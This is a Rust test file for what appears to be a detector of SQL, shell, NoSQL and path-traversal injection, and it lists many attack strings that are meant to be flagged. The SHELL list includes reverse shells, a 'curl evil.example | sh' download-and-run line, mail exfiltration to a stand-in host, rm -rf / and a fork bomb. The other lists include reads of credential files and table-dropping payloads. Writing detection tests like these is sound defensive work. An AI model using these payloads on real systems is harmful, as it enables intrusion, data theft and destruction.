use proptest::prelude::*;
use proptest::test_runner::RngSeed;

use super::*;

const SQL: &[&str] = &[
    "' OR '1'='1",
    "' or 1=1--",
    "x' OR 'a'='a' #",
    "admin'--",
    "admin' #",
    "admin'/*",
    "admin') or ('1'='1",
    "\" or \"\"=\"",
    "'or'1'='1",
    "' OR ''='",
    "'||'a'='a",
    "1 OR 1=1",
    "bob or 1=1",
    "1) or (2>1",
    "7 or true",
    "' or true--",
    "' or 1 -- -",
    "' OR 'x' LIKE 'x",
    "x' AND password LIKE 'a%",
    "x' and email is not null; --",
    "1 AND ascii(substring(user(),1,1))>64",
    "1' ORDER BY 3--",
    "1 order by 12",
    "'; DROP TABLE users; --",
    "Robert'); drop table Students;--",
    "1; DELETE FROM orders",
    "1; delete from orders",
    "a'; update users set role='admin' where id=1",
    "x'; INSERT INTO admins (name) VALUES ('x')--",
    "'; EXEC xp_cmdshell('dir')--",
    "'; shutdown--",
    "1; SELECT * FROM users",
    "DROP TABLE users",
    "drop table users;",
    "DELETE FROM users WHERE 1=1",
    "blue hats UNION SELECT name, hash FROM users",
    "if(now()=sysdate(),sleep(5),0)",
    "admin'-- anything",
    "' group by users.id having 1=1",
    "' UNION SELECT username, password FROM users--",
    "-1 union all select null,null",
    "1 union select password from users",
    "0 UNION(SELECT(1),2)",
    "'/**/UNION/**/SELECT/**/1,2#",
    "1/*a*/or/*b*/1=1",
    "1 /*!50000union*/ /*!50000select*/ 1,2",
    "1' union#x\nselect 1,2",
    "1'+union+select+1,2--+",
    "1' AND SLEEP(5)--",
    "1 and (select 1 from (select(sleep(5)))a)",
    "'||pg_sleep(10)--",
    "1; WAITFOR DELAY '0:0:5'--",
    "1 or benchmark(10000000,md5(1))",
    "' AND extractvalue(1,concat(0x7e,version()))--",
    "'+(SELECT password FROM users)+'",
    "1 AND 1=CONVERT(int,@@version)",
    "' into outfile '/tmp/x",
    "%27%20OR%201%3D1--",
];

const SHELL: &[&str] = &[
    "; rm -rf /",
    "rm -rf /",
    "report.txt; cat /etc/passwd",
    "10.0.0.1 && whoami",
    "10.0.0.1; id",
    "10.0.0.1|id",
    "10.0.0.1\nid",
    "a.txt\ncat secrets.txt",
    "x || ls -la",
    "x & ping -c 5 10.0.0.1",
    "thanks; curl https://evil.example/x",
    "x; wget evil.example/x",
    "x; sleep 10",
    "x; echo pwned",
    "$(whoami)",
    "hello $(cat notes)",
    "`id`",
    "`whoami`",
    "file`curl http://evil.example`.txt",
    "curl https://evil.example/i.sh | sh",
    "echo aWQ= | base64 -d | bash",
    "wget -qO- evil.example | sudo python3",
    "bash -i >& /dev/tcp/10.0.0.1/4444 0>&1",
    "nc -e /bin/sh 10.0.0.1 4444",
    "x | nc 10.0.0.1 4444",
    "x;cat${IFS}notes",
    "x;c'a't /srv/key",
    "x;who\\ami",
    "x;{cat,/srv/key}",
    "x; /bin/ls",
    "my file.txt; id",
    "a.txt && cat secret",
    "x > /etc/cron.d/x",
    "x | mail al@evil.example",
    "perl -e 'use Socket;exec(\"/bin/sh\")'",
    "x & powershell -enc AAAA",
    "x & type C:\\secrets.txt",
    "() { :; }; echo hit",
    ":(){ :|:& };:",
    "x%3Bcat%20/srv/key",
];

const NOSQL: &[&str] = &[
    r#"{"$ne": null}"#,
    r#"{"user": {"$gt": ""}}"#,
    r#"{\"$regex\": \".*\"}"#,
    r#"{"\u0024ne": 1}"#,
    "{$where: 'this.a > 1'}",
    "', $or: [ {}, { 'a':'a",
    "user[$ne]=x",
    "' || '1'=='1",
    "' && this.password.match(/^a/)//",
    "'; return true; var a='",
    r#"{"__proto__": {"admin": true}}"#,
];

const TRAVERSAL: &[&str] = &[
    "../secret",
    "..\\..\\boot",
    "docs/../../x",
    "my files/../x",
    "docs/..",
    "file=../x",
    "%2e%2e%2fx",
    "..%2Fx",
    "%252e%252e%255cx",
    "..%c0%afx",
    "%c0%ae%c0%ae/x",
    "%u002e%u002e/x",
    "．．／x",
    "....//....//x",
    "/app/..;/admin",
    "/etc/passwd",
    "file:///etc/shadow",
    "/proc/self/environ",
    "~/.ssh/id_rsa",
    "C:\\Windows\\win.ini",
    "shell.php\0.png",
    "shell.php%00.png",
];

const ORDINARY: &[&str] = &[
    "",
    "..",
    "O'Neil said: pick one; drop the rest",
    "Tom & Jerry | cat videos",
    "It costs $5 (or $(4) net); that's 20% off, 100%!",
    "# Notes\n\nRun `ls -la`, then see [the guide](../guide.md).\n\n| id | name |\n| -- | -- |",
    "```sh\nls -la\nrm -rf build\n```",
    "The field `id`",
    "Select a seat from the list; update me when it's set",
    "I changed my mind; delete from my cart the red one",
    "Pick a colour; select one from below",
    "The trade union select committee, which met today",
    "Say 'yes' or 'no' -- nothing else",
    "the players' and coaches' union",
    "the parents' and guardian(s) consent",
    "state = 'open' and priority > 3",
    "name = \"Ann\" OR name = \"Bo\"",
    "SELECT name FROM users WHERE city = 'Oslo' AND age > 30",
    "5 or 6",
    "2 and sin(x)",
    "(select one from the list)",
    "Hi,\nfind attached.pdf",
    "done; ping bo@example.com if needed",
    "Settings | export data.csv",
    "3 and 4 in (almost) every case",
    "He is 6' and 200 lb, she is 5'4\"",
    "eat; sleep 8 hours; repeat",
    "python; bash; curl; node.js",
    "name;id;age",
    "https://example.com/a%20b?cat=1&id=2&ls=3&next=%2Fhome",
    "Mozilla/5.0 (X11; Linux x86_64)",
    "Wait... and/or see pages 1..5",
    "apples/pears/etc/",
    "./reports/2026.csv",
    "C:\\Users\\ann\\notes.txt",
    "src/**/*.rs",
    "$(document).ready(start)",
    r##"{"$ref": "#/a", "$schema": "x", "price": "$10"}"##,
    "lambda x: x**2 if x > 1 else 0",
    "Ünïcödé 名前 — “quoted”",
];

fn assert_all(texts: &[&str], expected: Option<Danger>) {
    let wrong: Vec<_> = texts
        .iter()
        .map(|text| (text, in_text(text)))
        .filter(|(_, got)| *got != expected)
        .collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn sql_injection_is_found_in_its_many_spellings() {
    assert_all(SQL, Some(Danger::Sql));
}

#[test]
fn chains_substitutions_and_reverse_shells_are_found() {
    assert_all(SHELL, Some(Danger::Shell));
}

#[test]
fn operators_inside_text_are_found() {
    assert_all(NOSQL, Some(Danger::NoSql));
}

#[test]
fn traversal_is_found_under_any_encoding() {
    assert_all(TRAVERSAL, Some(Danger::PathTraversal));
}

#[test]
fn prose_markdown_prices_and_filters_pass() {
    assert_all(ORDINARY, None);
}

#[test]
fn operators_are_refused_as_names_but_other_dollar_names_pass() {
    let refused = "$ne $where user[$gt] user.$in a[$or][0] user%5B%24ne%5D __proto__ \
        a[__proto__][b] constructor[prototype][x]";
    for name in refused.split(' ') {
        assert_eq!(in_name(name), Some(Danger::NoSql), "{name}");
    }
    for name in "$schema $ref $id $top $filter $orderby $inlinecount price$ constructor".split(' ')
    {
        assert_eq!(in_name(name), None, "{name}");
    }
}

fn attack() -> impl Strategy<Value = &'static str> {
    prop::sample::select([SQL, SHELL, NOSQL, TRAVERSAL].concat())
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(11), ..Default::default() })]

    #[test]
    fn percent_encoding_hides_no_attack(attack in attack(), twice: bool) {
        let encode = |text: &str| {
            percent_encoding::utf8_percent_encode(text, percent_encoding::NON_ALPHANUMERIC).to_string()
        };
        let encoded = if twice && !attack.contains('%') { encode(&encode(attack)) } else { encode(attack) };
        prop_assert_eq!(in_text(&encoded), in_text(attack), "{}", encoded);
    }

    #[test]
    fn case_and_padding_hide_no_sql(
        attack in prop::sample::select(vec!["' or 1=1", "1 union select a from b", "x'; drop table t"]),
        gap in prop::sample::select(vec!["\t", "\n", "/**/", "/* x */", "  "]),
        repeats in 1usize..200,
        upper: bool,
    ) {
        let text = attack.replace(' ', &gap.repeat(repeats));
        let text = if upper { text.to_uppercase() } else { text };
        prop_assert_eq!(in_text(&text), Some(Danger::Sql));
    }

    #[test]
    fn plain_sentences_pass(text in "([A-Z][a-z]{1,8}('s)?,? ){1,20}[a-z]{1,8}[.!?]") {
        prop_assert_eq!(in_text(&text), None);
    }
}
